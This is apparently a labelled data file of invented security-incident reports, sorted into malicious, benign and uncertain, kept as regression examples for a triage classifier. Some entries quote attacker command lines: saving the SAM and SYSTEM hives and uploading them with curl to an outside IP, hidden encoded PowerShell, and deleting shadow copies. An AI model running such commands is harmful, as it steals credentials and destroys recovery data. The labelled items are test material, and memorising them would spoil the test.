# Invented, model-labelled incident texts, written after the other sets. The tests hold the panel to them as to
# the others, so they are regression examples and no measure of unseen text. Add no pattern to fit one.
MALICIOUS:
  school-server: "None of the staff can open anything on the shared drive. The files have all been renamed and there's a README on the desktop saying we have 5 days to pay or the pupils' records go online."
  edr-chain: 'CrowdStrike High on ACC-114: OUTLOOK.EXE > msedge.exe > wscript.exe Invoice_8841.js > powershell.exe -w hidden -enc JABjAD0A... Outbound to hxxps://cdn-updates[.]top/a. Host contained.'
  conveyancing: 'Our client sent her house deposit to an account given in an email that came from my address. I never wrote it. IT found a rule in my mailbox moving her replies to RSS Feeds.'
  ssh-log: "Jan 14 03:11:02 gw sshd[901]: Failed password for root from 203.0.113.9 port 40112\nJan 14 03:11:05 gw sshd[903]: Failed password for root from 203.0.113.9 port 40118\nJan 14 03:11:09 gw sshd[905]: Failed password for root from 203.0.113.9 port 40131\nJan 14 03:11:12 gw sshd[907]: Failed password for root from 203.0.113.9 port 40140\nJan 14 03:11:16 gw sshd[909]: Accepted password for root from 203.0.113.9 port 40152\nJan 14 03:12:40 gw useradd[950]: new user: name=sysd, UID=0"
  handover: "Handover to days: confirmed hands-on activity on APP07 and APP09. They dumped LSASS with comsvcs, moved over SMB with the backup account and staged 7z archives in C:\\PerfLogs. Both isolated, bridge call at 08:00."
  jenkins: 'jenkins box is pegged, found xmrig running as the jenkins user out of /var/tmp. script console was open to the world 🤦'
  mum: "My mother let a man from 'Microsoft' onto her computer with AnyDesk. He had her log in to the bank and now £4,000 is gone."
  transfer-app: 'The file transfer server was exploited on 28 May, before the patch came out. A web shell named human2.aspx was used to download about 60 GB of member data.'
  recruiter: "One of our engineers ran a 'coding test' from a recruiter on LinkedIn. The project had an obfuscated script that grabbed his browser wallets and saved logins and opened a connection to 147.124.212.89:1244."
  entra-spray: 'Password spray against 310 accounts from rotating IPs on Tuesday. Two succeeded over legacy IMAP, and both mailboxes were synced in full.'
  contractor: 'A contractor whose engagement ended Friday used his still-active key on Sunday to drop the production database. He texted the CTO about unpaid invoices an hour later.'
  seo-spam: "Google is showing Japanese shopping pages under our domain. There are thousands of PHP files in uploads that we didn't put there, and .htaccess changes back whenever I fix it."
  usb-worm: 'Three PCs on the packing line started msiexec against a .pw domain right after the same USB stick was plugged in. Defender names it Raspberry Robin and failed to remove it.'
  storage-keys: 'Azure activity log: a guest account was given Owner on the production subscription at 02:47, listed the storage keys and deleted the diagnostic settings. Nobody recognises the guest.'
  pbx: 'Phone bill shows 1,900 calls to premium numbers in Somalia and Cuba over the bank holiday, when the office was shut. Somebody had registered a softphone on extension 204.'
  extension: 'A Chrome extension on 37 machines was updated with code that steals Facebook session cookies and sends them to an outside server. Two of our ad accounts have been taken over.'
  ddos-note: 'Site has been unreachable for 3 hours under a 40 Gbps UDP flood. We received a message demanding 1 BTC to stop.'
  sam-save: "4688 on WS-311, user temp01: reg save HKLM\\SAM C:\\Users\\Public\\s.hiv, then reg save HKLM\\SYSTEM C:\\Users\\Public\\y.hiv, then curl -T to 198.51.100.23. temp01 is a receptionist."
  sharepoint-leaver: 'Two days after handing in her notice the account manager downloaded the whole client folder from SharePoint and mailed the price list to her Gmail. Legal has been told.'
  plc: "Operator watched the cursor move on the HMI and raise the dosing setpoint to the maximum. No one on shift was connected. TeamViewer log shows an incoming session from an ID we don't know."
  sqli-success: 'Access logs show sqlmap against /product.php?id= for six hours, with 200s and growing response sizes. Our users table, with password hashes, is now being offered on a forum.'
  teams-token: "Résumé of findings — Zoë's token was stolen through a device-code phish on 2 March.\r\nThe actor read her mail through Graph for nine days and searched for 'password' and 'VPN'."
  edr-killer: 'A vulnerable driver was loaded on six servers and the EDR agent stopped reporting on each within a minute. Then vssadmin delete shadows /all /quiet ran. We pulled the uplink.'
  reused-pw: "About 2,300 customer accounts were accessed with passwords from other sites' leaks, and loyalty points were cashed out as vouchers."
BENIGN:
  sccm-encoded: "Encoded PowerShell on 212 endpoints, parent CcmExec.exe. Decoded it: it's our BitLocker compliance baseline. False positive, exclusion added."
  kid-ipad: 'Repeated lockouts for k.walsh were coming from the Mail app on an old iPad at home that still had her previous password. She updated it and they have stopped.'
  red-team: 'The Sliver beacon on FIN-03 belongs to the red team. Deconflicted with their lead at 14:20; host and time are in scope.'
  docusign-real: "User reported a DocuSign email as suspicious. Checked headers, SPF and DKIM pass, and procurement confirms they sent the contract. Told her it's safe to sign."
  disk-dying: "Files on the design PC were corrupt and wouldn't open, so the user feared ransomware. SMART shows the SSD is failing. No note, no renamed files. Replaced the drive and restored."
  night-login: '3am VPN login by the payroll manager. I rang her this morning: she was up with the baby and finishing the month-end run.'
  eicar: 'Defender detected EICAR_Test_File on SRV-22 while Marco was checking that alerts reach the new SIEM.'
  new-service: "7045 new service 'GoogleUpdaterInternalService' on multiple hosts. Signed by Google LLC, installed under Program Files by the Chrome updater. Expected."
  s3-public: "Public bucket alert for assets-www. That bucket holds the website's images and is meant to be public. Nothing else is in it."
  phish-sim: "14 people clicked the 'parcel waiting' link and 3 entered their passwords. This was our quarterly KnowBe4 campaign; they've been enrolled in training."
  offboard-delete: "Mass deletion alert: 8,000 files removed from a OneDrive. It's the retention policy purging the account of someone who left 90 days ago."
  scanner-lateral: 'Lateral movement detection, one account logging on to 340 hosts in ten minutes. The account is svc_nessus and this is the Wednesday credentialed scan.'
  dev-ngrok: 'ngrok on a developer laptop. He was testing Stripe webhooks against his local build, and has an exception on file until June.'
  wifi-drop: 'Warehouse thought someone was jamming the Wi-Fi. An access point had a bad PoE injector and kept rebooting. Swapped it, stable since.'
  rclone-migration: 'rclone moved 2 TB from the old NAS to our SharePoint tenant over the weekend, as planned in CHG0042277.'
  sudo-log: "Mar  4 10:02:11 app2 sudo: deploy : TTY=pts/0 ; PWD=/home/deploy ; USER=root ; COMMAND=/usr/bin/apt-get upgrade -y\nMar  4 10:04:50 app2 systemd[1]: Reloaded nginx.service.\nRoutine monthly patching, no errors."
  sextortion: "Got one of those emails claiming they filmed me through the webcam. It's bulk spam, this desktop doesn't even have a camera. No sign-ins other than mine. Deleted."
  time-jump: 'The gap in the security log on KIOSK-2 is a flat CMOS battery: the clock reset to 2009 on boot. Record numbers are continuous, so nothing was removed.'
  admin-laps: 'A local admin password changed on every workstation overnight because we switched on LAPS. Working as intended.'
  crawler: 'Spike of 404s and odd URLs from one range. Reverse DNS verifies it as Googlebot recrawling the old site structure after the relaunch.'
  macro-finance: 'Excel spawning cmd.exe on FIN-09 is the treasury workbook calling a batch file to fetch exchange rates. Finance has used it for years; I read the macro and it does only that.'
  mfa-new-phone: 'New authenticator registered for the CFO. He got a new phone and did it at the service desk in person, with ID checked.'
  hash-miss: "Checked the three hashes and two domains from the partner's notice against EDR and DNS logs for the last 60 days. No matches. Closing."
  cpu-index: 'svchost at 100% after Patch Tuesday, user suspected a miner. It was Windows Search rebuilding its index and settled after an hour.'
UNCERTAIN:
  lone-rdp: "RDP logon to FS01 from a workstation that doesn't normally connect to it. Valid account. Asked the user, no answer yet."
  av-once: 'Antivirus popped up something yesterday and I closed it before reading. Is that bad?'
  darkweb-list: 'A monitoring service says 12 of our email addresses are in a combo list. Age and source of the list unknown.'
  task-new: "New scheduled task 'SysCheck' on two servers runs a script from ProgramData. Might be the monitoring team's, might not."
  lost-laptop: 'Left my laptop on the train. I think it was locked.'
  says-test: "Someone ran BloodHound from the intern's machine. He says his supervisor told him to; the supervisor is away until Monday."
  spanish: 'El usuario abrió un archivo adjunto y ahora el equipo va muy lento.'
  outbound-rare: 'One server made a single HTTPS connection to a domain nobody else in the company has visited. No process information.'
